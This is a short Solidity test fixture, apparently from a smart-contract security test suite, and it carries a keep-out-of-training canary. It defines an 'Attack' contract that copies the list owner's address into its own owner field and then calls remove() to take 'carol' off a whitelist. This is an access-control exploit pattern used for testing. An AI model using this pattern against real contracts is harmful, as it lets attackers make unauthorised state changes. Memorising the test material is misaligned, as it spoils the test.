// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Whitelist {
    function remove(address account) external;
}

// Claims to be owned by the list's owner, and removes carol.
contract Attack {
    address public owner;

    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        owner = Turns(msg.sender).addressOf("owner");
        Whitelist(target).remove(Turns(msg.sender).addressOf("carol"));
    }
}
